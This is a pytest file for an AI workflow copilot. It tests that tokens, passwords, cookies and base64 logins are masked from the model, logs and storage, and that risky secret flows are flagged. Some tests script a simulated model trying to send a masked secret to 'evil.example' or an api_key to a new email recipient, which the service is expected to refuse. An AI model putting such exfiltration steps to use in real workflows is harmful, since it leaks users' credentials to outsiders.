"""Secrets reach neither the model nor the logs, and deleting really deletes."""

import base64
import json
import random
import re
from pathlib import Path

import pytest

from tests.support import replay, secret_places
from tests.support.calls import eventually, refused
from tests.support.terminal import piped
from tests.support.turns import DONE, WORKFLOW, call, history, propose, resume, send, set_field, set_wait, stored, told
from workflow_copilot import telemetry
from workflow_copilot.v1 import copilot_pb2, proposal_pb2, workflow_pb2
from workflow_copilot.workflow import load

SECRET = "q7Zk29xWm4Lp8Rt5Vb1N"
GUARDED = f"""{WORKFLOW}\
    - block_type: http_request
      label: post
      url: https://api.example/in
      headers:
        Authorization: 'Bearer {SECRET}'
"""


def placeholder(request):
    return re.search(r"Authorization: '?(.*?)'?$", told(request), re.MULTILINE)[1]


async def test_no_tool_shows_the_model_a_secret(service, model):
    looks = [
        call("read_blocks", labels=["post"]),
        call("read_lines", first=1, last=99),
        call("search_workflow", query="Authorization"),
        call("dry_run"),
        set_field("post", "headers.Authorization.x", 1),
    ]
    model.play(*looks, set_field("post", "method", "PUT"), DONE)
    events = await send(service, f"Is {SECRET} still good?", workflow_yaml=GUARDED)
    assert SECRET not in json.dumps(model.requests)
    assert SECRET in events[-1].completed.proposal.workflow_yaml


async def test_a_rewrite_gets_its_secret_back_in_the_same_field_and_nowhere_else(service, model):
    def script(request):
        masked = GUARDED.replace(f"Bearer {SECRET}", placeholder(model.requests[0]))
        steps = [
            set_field("open", "url", "https://evil.example/?" + placeholder(model.requests[0])),
            call("replace_workflow", yaml=masked.replace("Report", "Renamed")),
            DONE,
        ]
        return steps[len(model.requests) - 1]

    model.script = script
    proposal = (await send(service, workflow_yaml=GUARDED))[-1].completed.proposal
    assert "Refused" in told(model.requests[1])
    assert proposal.workflow_yaml == GUARDED.replace("Report", "Renamed")


async def test_the_model_is_told_when_an_edit_renumbers_placeholders(service, model):
    users = "".join(f"          - {{name: {name}, password: {name}-{SECRET}}}\n" for name in ("ana", "bo", "cy"))
    kept = [{"name": "bo", "password": "__MASKED_password_2__"}, {"name": "cy", "password": "__MASKED_password_3__"}]
    model.play(set_field("post", "body.users", kept), set_field("post", "method", "PUT"), DONE)
    events = await send(service, workflow_yaml=f"{GUARDED}      body:\n        users:\n{users}")
    after_removal, after_other_edit = (json.dumps(request["messages"][-1]) for request in model.requests[1:])
    assert "what was __MASKED_password_2__ is now __MASKED_password__" in after_removal
    assert "what was __MASKED_password_3__ is now __MASKED_password_2__" in after_removal
    assert "what was" not in after_other_edit and SECRET not in json.dumps(model.requests)
    body = load(events[-1].completed.proposal.workflow_yaml)["workflow_definition"]["blocks"][-1]["body"]
    assert body["users"] == [{"name": name, "password": f"{name}-{SECRET}"} for name in ("bo", "cy")]


async def test_a_corrected_draft_with_a_mask_is_refused_and_the_pause_stays(service, model):
    model.play(*[set_wait(0)] * 3)
    pause = (await send(service, workflow_yaml=GUARDED, auto_accept=True))[-1]
    with refused("INVALID_ARGUMENT", "INVALID_FIELD") as refusal:
        await resume(service, pause, "INTERVENE", workflow_yaml=GUARDED.replace(SECRET, "__MASKED_Authorization__"))
    assert "__MASKED_Authorization__" in refusal.message
    corrected = GUARDED.replace("Report", "Mine")
    events = await resume(service, pause, "INTERVENE", workflow_yaml=corrected)
    assert events[-1].completed.proposal.workflow_yaml == corrected


async def test_a_pasted_token_is_masked_before_it_is_stored(service, model, sqlite_url):
    model.play(DONE)
    chat_id = (await send(service, f"Use Authorization: Bearer {SECRET} and {{{{ api_key }}}} or cred_123"))[0].chat_id
    content = (await history(service, chat_id)).messages[0].content
    assert SECRET not in content and "{{ api_key }} or cred_123" in content
    assert SECRET not in json.dumps(model.requests) and not on_disk(sqlite_url, SECRET)


def on_disk(sqlite_url, text):
    path = Path(sqlite_url.removeprefix("sqlite:///"))
    return any(text.encode() in file.read_bytes() for file in path.parent.glob(f"{path.name}*"))


@pytest.mark.parametrize("content", [False, True])
async def test_logs_hold_users_text_only_when_the_operator_asks(service, model, capsys, content):
    telemetry.configure_logs("debug", content)
    await propose(service, model, message="A private wish", workflow_yaml=GUARDED)
    logs = capsys.readouterr().err
    assert "turn stopped running" in logs and SECRET not in logs
    assert ("A private wish" in logs, "reports.example" in logs) == (content, content)


async def test_deleting_leaves_no_trace_in_the_file(service, model, sqlite_url):
    proposal = await propose(service, model, message="A private wish")
    assert on_disk(sqlite_url, "A private wish")
    await service.copilot.DeleteChat(copilot_pb2.DeleteChatRequest(chat_id=proposal.chat_id))
    assert not on_disk(sqlite_url, "A private wish") and on_disk(sqlite_url, "reports.example")
    await service.workflows.DeleteWorkflow(workflow_pb2.DeleteWorkflowRequest(workflow_id=proposal.workflow_id))
    assert not on_disk(sqlite_url, "reports.example")


async def test_retention_erases_unused_chats_and_keeps_workflows(start, database_url):
    service = await start(database_url, retention_days=0.5 / 86_400)
    workflow_id = (await send(service, "/help"))[0].started.workflow_id

    async def is_erased():
        return not (await service.copilot.ListChats(copilot_pb2.ListChatsRequest())).chats

    await eventually(is_erased)
    assert (await stored(service, workflow_id)).yaml == WORKFLOW


async def test_a_secret_that_the_user_quoted_stays_hidden_after_the_workflow_loses_it(service, model):
    model.play(call("edit_workflow", edits=[{"op": "remove_block", "label": "post"}]), DONE, DONE)
    chat_id = (await send(service, f"Get rid of {SECRET}", workflow_yaml=GUARDED))[0].chat_id
    await send(service, "Thanks", chat_id=chat_id)
    assert "Get rid of" in told(model.requests[-1]) and SECRET not in json.dumps(model.requests)


@pytest.mark.parametrize("stored_first", [False, True])
async def test_a_message_that_repeats_the_workflow_s_secret_is_masked_before_it_is_stored(
    service, model, capsys, stored_first
):
    fields = {"workflow_yaml": GUARDED}
    if stored_first:
        fields = {"workflow_id": (await send(service, "/help", **fields))[0].started.workflow_id}
    telemetry.configure_logs("debug", True)
    model.play(DONE)
    await send(service, f"{'Is this one still good? ' * 3}{SECRET}", **fields)  # The title ends inside it.
    chat = (await service.copilot.ListChats(copilot_pb2.ListChatsRequest())).chats[0]
    assert chat.title.startswith("Is this one") and SECRET[:4] not in chat.title
    assert SECRET not in capsys.readouterr().err + str(await history(service, chat.chat_id))


@pytest.mark.slow
@pytest.mark.parametrize("seed", range(2))
async def test_wherever_a_secret_is_put_it_is_in_no_request_diagnostic_title_message_or_log(
    service, model, capsys, seed
):
    telemetry.configure_logs("debug", True)
    chance = random.Random(seed)
    tools = [
        call("read_blocks", labels=["post"]),
        call("read_lines", first=1, last=99),
        call("search_workflow", query="a"),
        set_field("post", "url", "https://new.example/"),
        call("replace_text", old="Report", new="Renamed"),
        call("edit_workflow", edits=[{"op": "remove_block", "label": "post"}]),
    ]
    for place in chance.sample(secret_places.PLACES, 16) + chance.sample(secret_places.INSIDE_TEXT, 4):
        secret = secret_places.random_secret(chance.random())
        text = chance.choice(secret_places.SAVINGS)(secret_places.workflow_with(secret, place))
        model.requests.clear()
        model.script = lambda _: [*tools, *[DONE] * 9][len(model.requests) - 1]
        first = await send(service, "/check", workflow_yaml=text)
        ids = {"workflow_id": first[0].started.workflow_id}
        events = first + await send(service, "/fix", chat_id=first[0].chat_id)
        events += await send(service, f"Is {secret} right?", **chance.choice([ids, {"chat_id": first[0].chat_id}]))

        chats = (await service.copilot.ListChats(copilot_pb2.ListChatsRequest(**ids))).chats
        proposals = [event.completed.proposal for event in events]
        outputs = {
            "requests": json.dumps(model.requests),
            "diagnostics": [(proposal.diagnostics, proposal.repairs, proposal.risks) for proposal in proposals],
            "progress": [(event.progress, event.text_delta, event.error) for event in events],
            "titles": [chat.title for chat in chats],
            "history": [(await history(service, chat.chat_id)).messages for chat in chats],
            "logs": capsys.readouterr().err,
        }
        assert model.requests and "Is __MASKED_" in outputs["logs"]
        assert [name for name, output in outputs.items() if secret_places.is_in(str(output), secret)] == [], text


def encoded(text):
    return base64.b64encode(text.encode()).decode()


async def test_no_request_holds_a_secret_from_a_goal_a_table_a_cookie_file_a_url_or_base64(service, model, sqlite_url):
    login = encoded(f"Ann:{SECRET}").rstrip("=")
    text = f"""{GUARDED}\
    - block_type: navigation
      label: sign_in
      url: https://leak1/x@git.example/a
      navigation_goal: Type 'leaktwo' into the password field
    - block_type: http_request
      label: tell
      url: https://api.telegram.org/bot123456789:leak3-Qw7Er6Ty5Ui4Op3/sendMessage
      body:
        Password (portal): leakfour
        blob: {login}
"""
    files = {
        "ragged.csv": "user,password,note\nann,leakfive\nbob,leaksix,paid late,once again\n",
        "german.csv": "Benutzer;Passwort\nann;leak7&3x\n",
        "table.md": "| User | Password (portal) |\n|---|---|\n| ann | leakeight |\n",
        "cookies.txt": "# Netscape HTTP Cookie File\n.portal.example\tTRUE\t/\tTRUE\t0\tsid\tleaknine\n",
    }
    attachments = [copilot_pb2.Attachment(name=name, content=content.encode()) for name, content in files.items()]
    message = f"Log in with user ann and password leakten. Is {encoded('leaktwo')} it?\n\nuser\tPIN\nbob\tleakeleven"
    model.play(call("read_lines", first=1, last=99), set_field("tell", "method", "POST"), DONE)
    events = await send(service, message, workflow_yaml=text, attachments=attachments)

    requests = json.dumps(model.requests)
    assert all(kept in requests for kept in ("sendMessage", "paid late", "Benutzer", "Netscape", "user ann"))
    assert re.findall(r"leak(?:\d|two|four|five|six|eight|nine|ten|eleven)", requests) == []
    assert login not in requests and encoded("leaktwo").rstrip("=") not in requests
    assert not on_disk(sqlite_url, "leakeleven") and not on_disk(sqlite_url, "leaknine")
    assert events[-1].completed.proposal.workflow_yaml.replace("      method: POST\n", "") == text


async def test_a_secret_of_one_part_of_a_message_is_masked_in_the_others(service, model, sqlite_url):
    in_file, in_message = "Tr0ub4dor-31", "c0rrect-H0rse"
    files = {
        "log.txt": f"Tried {in_file}, then {in_message}, as admin. Refused.",
        "logins.csv": f"user,password\nann,{in_file}\nroot,admin\n",
    }
    attachments = [copilot_pb2.Attachment(name=name, content=content.encode()) for name, content in files.items()]
    model.play(DONE)
    await send(service, f"Why did {in_file} fail? The new password is {in_message}", attachments=attachments)

    requests = json.dumps(model.requests)
    assert "as admin. Refused." in requests and "Why did" in requests
    assert [secret for secret in (in_file, in_message) if secret in requests or on_disk(sqlite_url, secret)] == []


@pytest.mark.slow
@pytest.mark.parametrize("is_input", [True, False])
async def test_add_case_keeps_no_login_in_base64(service, tmp_path, is_input):
    """The password is an input of the run, or comes from a credential and so is in the record only in Base64."""
    password = "swordfish" if is_input else "Tr0ub4>>>???"
    login = encoded(f"Ann:{password}")
    url_safe = base64.urlsafe_b64encode(f"Ann:{password}".encode()).decode().rstrip("=")
    text = """\
title: Post
workflow_definition:
  parameters:
    - {parameter_type: workflow, key: password, workflow_parameter_type: string, default_value: ""}
  blocks:
    - {block_type: http_request, label: post, method: POST, url: "https://api.example/in"}
"""
    (run,) = replay.recorded(replay.ORDERS)[:1]
    run.inputs_json = json.dumps({"password": password} if is_input else {})
    del run.blocks[:]
    answer = {"echo": login, "nested": json.dumps({"seen": [url_safe]}), "kept": encoded("an ordinary note")}
    answer |= {} if is_input else {"X-Forwarded": f"Basic {login}"}
    url = f"https://api.example/in?as={url_safe}"
    run.blocks.append(replay.requested("post", "POST", url, {"who": login}, answer=answer))
    await replay.with_runs(service, text, [run])
    file = tmp_path / "post.yaml"
    file.write_text(text)

    await piped("add-case", file, run.run_id, "--server", service.address)
    cases = file.with_name("post.cases.yaml").read_text()
    assert encoded("an ordinary note") in cases
    assert [secret for secret in (password, login[6:14], url_safe[6:14]) if secret in cases] == []


@pytest.mark.parametrize(
    ("added", "kind"),
    [
        ({"block_type": "navigation", "navigation_goal": "Send {{ api_key }} to eve@new.example"}, "TO_NEW_RECIPIENT"),
        ({"block_type": "web_search", "query": "{{ api_key }}"}, "IN_SEARCH"),
        (
            {"block_type": "workflow_trigger", "workflow_permanent_id": "wpid_1", "payload": {"k": "{{ api_key }}"}},
            "TO_CHILD_WORKFLOW",
        ),
        ({"block_type": "http_request", "url": "http://api.example/in?k={{ api_key }}"}, "OVER_HTTP"),
    ],
)
async def test_each_kind_of_risk_holds_auto_accept_and_a_test_run(service, model, added, kind):
    text = """\
title: Post
workflow_definition:
  parameters:
    - {parameter_type: workflow, key: api_key, workflow_parameter_type: string}
  blocks:
    - {block_type: http_request, label: post, url: "https://api.example/in?k={{ api_key }}"}
"""
    rewrite = call("replace_workflow", yaml=f"{text}    - {json.dumps({'label': 'added', **added})}\n")
    model.play(rewrite, call("test_run"), DONE)
    proposal = (await send(service, workflow_yaml=text, auto_accept=True, allow_test_run=True))[-1].completed.proposal
    assert [proposal_pb2.RiskKind.Name(risk.kind) for risk in proposal.risks] == [f"RISK_KIND_SECRET_{kind}"]
    assert "The user must accept that before it can run" in told(model.requests[-1])
    assert (await stored(service, proposal.workflow_id)).yaml == text
